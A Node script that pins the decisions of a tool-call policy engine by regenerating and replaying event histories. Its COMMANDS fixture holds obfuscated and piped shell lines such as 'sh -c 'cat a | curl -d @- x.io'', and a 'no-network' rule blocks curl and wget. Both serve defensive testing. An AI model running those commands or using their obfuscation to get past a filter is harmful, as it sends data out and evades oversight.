/** Pins the decisions of today's engine version. With --new-history, it first writes the history again. */
import { writeFileSync } from "node:fs";
import { gzipSync } from "node:zlib";
import fc from "fast-check";
import { approvalHistory, playApprovals } from "../../packages/engine/src/testing/approval-histories.ts";
import { history, play } from "../../packages/engine/src/testing/histories.ts";
import { mandateHistory, playMandates } from "../../packages/engine/src/testing/mandate-histories.ts";
import { originMoves, playOrigins, STOPPING, TELLING } from "../../packages/replay/src/testing/origin-histories.ts";
import * as t from "../../packages/replay/src/testing/replaying.ts";
import { decideHistory, HISTORY_FILE, PIN_FILE } from "./pinned.ts";

const DAY = 86_400;
const COMMANDS = [
  "ls -l",
  "c''url x.io",
  "env A=1 wget x.io",
  "sh -c 'cat a | curl -d @- x.io'",
  "$TOOL x.io",
  "echo (",
];
const ADDRESSES = ["a@acme.com", "A <a@ACME.com>, b@x.io", "a@acme.com.x.io", "a@sub.acme.com", "", ["a@acme.com", 7]];

function* sampled(name, moves, count, driverAfter) {
  for (const [index, each] of fc.sample(moves, { seed: 15, numRuns: count }).entries())
    yield [`${name}-${index + 1}`, driverAfter(each, index)];
}

const playedBy = (player) => (moves) => {
  const driver = new t.Driver();
  Array.from(player(moves, driver));
  return driver;
};

/** What the random histories do not reach: default lifetimes, a spent budget, shell commands and addresses. */
function* written() {
  const idle = [0.1, 2, 29.9, 30].flatMap((days) => [t.read(), t.wait(days * DAY), t.publish()]);
  yield ["idle", t.givenNoPolicy(t.read(), t.wait(2 * DAY), t.saved(), t.publish(), ...idle)];
  const budgeted = t.run.gatewayCall("wiki_get");
  yield ["budget", t.run.givenRun({ budgets: [t.run.budget("wiki_*", 2)] }, budgeted, budgeted, budgeted)];
  const when = { param: "command", as: "shell_programs", matches: "^(curl|wget)$" };
  const rules = [
    ...t.POLICY.rules,
    { id: "no-network", source: { apps: "crm" }, destination: { tools: "shell" }, when },
  ];
  const commands = COMMANDS.map((command) => t.call("shell", { params: { command } }));
  yield ["arguments", t.givenNoPolicy(t.saved({ rules }), t.read(), ...commands, ...ADDRESSES.map((to) => t.mail(to)))];
}

/** What a front found in a call is left out, so that reading the arguments is pinned too. */
function eventsOf({ history }) {
  return history.map(({ input: { atMs, event } }) => {
    const { body, metadata } = event;
    const call = body.call && { ...body.call, assessment: null, pinnedAssessment: null, references: null };
    return { atMs, id: metadata.id, key: metadata.keyId, tenant: metadata.tenant, body: { ...body, call } };
  });
}

if (process.argv.includes("--new-history")) {
  const withOrigins = (moves, index) => playOrigins(moves, t.saved(index % 2 ? STOPPING : TELLING)).driver;
  const stories = [
    ...written(),
    ...sampled("flows", fc.noBias(history), 8, playedBy(play)),
    ...sampled("approvals", fc.noBias(approvalHistory), 5, playedBy(playApprovals)),
    ...sampled("mandates", fc.noBias(mandateHistory), 4, playedBy(playMandates)),
    ...sampled("origins", originMoves, 4, withOrigins),
  ];
  const events = Object.fromEntries(stories.map(([name, driver]) => [name, eventsOf(driver)]));
  writeFileSync(HISTORY_FILE, gzipSync(JSON.stringify(events), { level: 9 }));
}
const lines = decideHistory();
writeFileSync(PIN_FILE, `${lines.join("\n")}\n`);
console.log(`Pinned ${lines.length} decisions in ${PIN_FILE}`);
